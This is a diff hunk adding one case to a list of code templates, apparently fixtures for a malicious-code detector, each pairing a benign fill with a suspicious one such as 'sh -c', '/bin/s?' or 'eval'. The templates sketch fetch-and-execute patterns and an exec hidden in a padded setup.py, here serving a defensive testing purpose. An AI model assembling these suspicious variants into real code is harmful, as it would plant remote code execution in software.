@@ -175,6 +175,7 @@ MISREAD = [
     ("a.py", "import subprocess\nx = urlopen('<U>').read()\nsubprocess.run([%s] + x.split())", "'git', 'add'", "'sh', '-c'"),
     ("setup.py", "from %s import setup\nexec(code)\nsetup(url='<U>')\n" + "x = 1\n" * 600, "setuptools", "other"),
     ("a.py", "import os\nx = urlopen('<U>')\nos.system('%s')", "twine upload dist/*", "/bin/s?"),
+    ("a.py", "class A:\n def eval(self, x):\n  'See <U> for more.'\n  return %s(x)", "self.ask", "eval"),
     ("a.php", "<?php $a = new Page($_GET['a']); $a->%s(); eval('1;');", "render", "invoke"),
 ]  # fmt: skip
 
